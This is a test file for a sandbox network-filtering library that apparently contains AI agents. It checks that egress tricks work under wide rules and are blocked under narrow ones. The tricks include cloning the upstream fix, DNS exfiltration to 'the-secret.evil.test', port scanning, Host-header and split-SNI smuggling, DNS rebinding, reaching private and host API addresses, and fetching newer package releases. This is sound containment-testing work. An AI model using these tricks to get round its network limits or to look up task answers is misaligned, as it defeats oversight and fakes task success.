"""Looking for the answer outside. Each trick works under wide rules, and not under narrow."""

# ruff: noqa: F401, F811

import json
import time

from libdsec import NetworkRules, ServiceRule
from support.internet import (
    API_PORT,
    HOST,
    OPENED,
    OTHER,
    PRIVATE,
    WEB,
    internet,
    noted,
    online,
    online_server,
    probe,
    sh,
)

OPEN = NetworkRules(internet=True)
DATED = ServiceRule(before="2024-05-01")


def test_cloning_the_upstream_repository(online, internet):
    sandbox = online.sandbox(OPEN)
    clone = "cd $(mktemp -d) && git clone -q https://code.test/task.git . && cat fix"
    assert sh(sandbox, clone) == "the fix"
    sandbox.set_network({"model": True})
    internet.forget()
    assert "Could not resolve host" in sandbox.run_shell(clone).stderr
    assert noted(sandbox, "lookup_denied") == ["code.test"] and internet.site.requests == []
    assert probe(sandbox, 'greeting("model.dsec.internal")')[0].startswith("hello")


def test_fetching_code_through_the_go_proxy(online):
    script = 'get("go.test", 443), get("pypi.test", 443)'
    assert probe(online.sandbox({"go": True, "pypi": True}), script)[0] == "page of go.test"
    for rules in ({"pypi": True}, NetworkRules(internet=True, services={"go": False})):
        assert probe(online.sandbox(rules), script) == ["no name", "page of pypi.test"]


def test_scanning_for_mirrors(online):
    scan = """
        def is_open(host):
            return outcome(lambda: dial(host, 22).recv(5)) == b"hello"
        print(*[n for n in range(10, 12) if is_open(f"203.0.113.{n}")])
    """
    assert probe(online.sandbox(OPEN), scan) == ["10 11"]
    sandbox = online.sandbox({"docs": True})
    flood = f"""
        for port in range(1000, 3000):
            outcome(dial, "{OTHER}", port)
        get("docs.test")
    """
    assert probe(sandbox, scan + flood) == ["", "page of docs.test"]
    events = sandbox.events()
    assert events.counts == {"connection_denied": 2002} and len(events) <= 256


def test_carrying_data_out_in_a_name(online, internet):
    script = 'print(outcome(socket.gethostbyname, "the-secret.evil.test"))'
    assert probe(online.sandbox(OPEN), script) == ["no name"]
    assert "the-secret.evil.test" in internet.dns.asked
    internet.forget()
    sandbox = online.sandbox({"docs": True})
    assert probe(sandbox, script.replace("the-", "a-") + '\nget("docs.test")')[0] == "no name"
    assert set(internet.dns.asked) <= {"docs.test"}
    assert noted(sandbox, "lookup_denied") == ["a-secret.evil.test"]


def test_naming_another_host_at_an_allowed_address(online, internet):
    script = r"""
        def after_a_good_one(text):
            stream = dial("docs.test", 80)
            assert ask(stream, "GET / HTTP/1.1\r\nHost: docs.test\r\n\r\n") == "page of docs.test"
            print(outcome(ask, stream, text))

        def hello_in_pieces(name):
            outgoing, stream = ssl.MemoryBIO(), dial("docs.test", 443)
            tls = ssl.create_default_context().wrap_bio(ssl.MemoryBIO(), outgoing, False, name)
            try:
                tls.do_handshake()
            except ssl.SSLWantReadError:
                hello = outgoing.read()[5:]
            for at in range(0, len(hello), 7):
                piece = hello[at : at + 7]
                stream.sendall(b"\x16\3\1\0" + bytes([len(piece)]) + piece)
            return stream.recv(1).hex()

        get("docs.test", claim="code.test"), get("docs.test", 443, claim="code.test")
        after_a_good_one("GET / HTTP/1.1\r\nHost: code.test\r\n\r\n")
        after_a_good_one("GET / HTTP/1.1\nHost: code.test\n\n")
        after_a_good_one("GET http://code.test/ HTTP/1.1\r\nHost: docs.test\r\n\r\n")
        print(outcome(hello_in_pieces, "code.test"))
        print(outcome(hello_in_pieces, None))
        print(outcome(hello_in_pieces, "docs.test"))
    """
    wide = probe(online.sandbox(OPEN), script)
    assert wide == [*4 * ["page of code.test"], "page of docs.test", "16", "16", "16"]
    internet.forget()
    sandbox = online.sandbox({"docs": True})
    assert probe(sandbox, script) == [*7 * ["reset"], "16"]
    assert internet.site.hosts_asked() == {"docs.test"}
    assert sandbox.events().counts == {"connection_denied": 7}
    assert "'code.test'" in sandbox.events()[0].detail


def test_reaching_the_host_its_api_and_private_ranges(online, internet):
    late = "203.0.113.2"
    internet.host.ip(f"address add {late}/32 dev lo")
    internet.records.update(
        {"host.test": [HOST], "self.test": ["127.0.0.1"], "mapped.test": [f"::ffff:{PRIVATE}"]}
    )
    sandbox = online.sandbox(OPEN)
    closed = [(PRIVATE, 80), (OPENED, 8080), (HOST, 8080), (late, 8080), (HOST, API_PORT)]
    names = ["mirror.test", "self.test", "mapped.test"]
    script = f"""
        for place in {[*closed, ("host.test", 8080), ("host.test", API_PORT)]}: get(*place)
        for name in {names}: get(name, 8080)
        get("opened.test")
    """
    assert probe(sandbox, script) == [*7 * ["reset"], *3 * ["no name"], "page of opened.test"]
    assert noted(sandbox, "connection_denied")[:5] == [f"{host}:{port}" for host, port in closed]
    assert noted(sandbox, "lookup_denied") == names
    assert internet.site.hosts_asked() == {"opened.test"}


def test_rebinding_an_allowed_name(online, internet):
    internet.records["rebound.test"] = [WEB]
    sandbox = online.sandbox(NetworkRules(domains=["rebound.test"]))
    (address,) = probe(sandbox, 'print(socket.gethostbyname("rebound.test"))')
    script = f'get("{address}", claim="rebound.test")'
    assert probe(sandbox, script) == ["page of rebound.test"]
    internet.records["rebound.test"] = [PRIVATE]
    time.sleep(1.1)  # The gateway keeps an answer for at least a second.
    assert probe(sandbox, script) == ["reset"]
    assert "closed" in sandbox.events()[0].detail


def test_the_verifier_has_its_own_rules_and_not_the_agents(online):
    fetch = ["python3", "-c", "import urllib.request as u; u.urlopen('http://docs.test')"]
    agent = online.sandbox({"docs": True})
    assert agent.exec(fetch).ok and not agent.grade(fetch).result.ok
    agent.set_network(None)
    assert agent.grade(fetch, network_rules={"docs": True}).result.ok and not agent.exec(fetch).ok


def test_a_newer_release_from_pypi(online, internet):
    sandbox = online.sandbox({"pypi": True}, "tools")
    fetch = "cd $(mktemp -d) && pip download -q --no-cache-dir --retries 0 {} && ls"
    assert sh(sandbox, fetch.format("task-lib")) == "task_lib-2.0.0-py3-none-any.whl"
    # The same shell goes on.
    sandbox.set_network({"pypi": ServiceRule(before="2024-05-01", deny_packages=["Helper"])})
    assert sh(sandbox, fetch.format("task-lib")) == "task_lib-1.0.0-py3-none-any.whl"
    assert sandbox.events() == []

    internet.forget()
    script = """
        get("pypi.test", 443), get("files.pypi.test", 443)
        for path in (
            "/files/task-lib/task_lib-2.0.0-py3-none-any.whl",
            "/files/TASK_.lib/task_lib-2.0.0-py3-none-any.whl.metadata",
            "/files/task-lib/helper-1.0.0-py3-none-any.whl",
            "/simple/%48elper/",
            "/simple/undated/",
        ):
            print(_get("pypi.dsec.internal", path=path).strip())
    """
    assert probe(sandbox, script) == [
        *("no name", "no name", "the release is too late", "the release is too late"),
        *("no such file", "the package is denied"),
        "upstream gives no dates, so every release is hidden",
    ]
    assert internet.site.hosts_asked() == {"pypi.test"}
    hidden = "pypi:task-lib/task_lib-2.0.0-py3-none-any.whl"
    assert set(noted(sandbox, "package_denied")) == {hidden, "pypi:helper"}
    assert noted(sandbox, "upstream_failed") == ["pypi:undated"]


def test_a_newer_release_from_npm(online):
    # test_network_clients.py shows that the same command gets 2.0.0 with no date.
    sandbox = online.sandbox({"npm": DATED}, "clients")
    install = "cd /root && npm install --silent task-lib @scope/helper"
    versions = sh(sandbox, f"{install} && cat node_modules/{{task-lib,@scope/helper}}/package.json")
    assert versions.count('"1.0.0"') == 2 and sandbox.events() == []
    listing = sh(sandbox, "curl -sS ${npm_config_registry}task-lib")
    assert json.loads(listing)["dist-tags"] == {"latest": "1.0.0"} and "2.0.0" not in listing

    status = "curl -so /dev/null -w '%{http_code} ' ${npm_config_registry}"
    newer = f"{status}task-lib/-/task-lib-2.0.0.tgz; {status}@scope%2Fhelper"
    assert sh(sandbox, newer) == "403 200"
    sandbox.set_network({"npm": ServiceRule(deny_packages=["@scope/helper"])})
    assert sh(sandbox, newer) == "200 403"
    assert noted(sandbox, "package_denied") == [
        "npm:task-lib/task-lib-2.0.0.tgz",
        "npm:@scope/helper",
    ]


def test_going_round_the_filter_by_address(online):
    script = f'get("{WEB}", 443, claim="pypi.test"), get("docs.test", claim="PyPI.test.")'
    assert probe(online.sandbox(OPEN), script) == ["page of pypi.test", "page of PyPI.test."]
    sandbox = online.sandbox(NetworkRules(internet=True, services={"pypi": DATED}))
    assert probe(sandbox, script + ', get("docs.test")') == ["reset", "reset", "page of docs.test"]
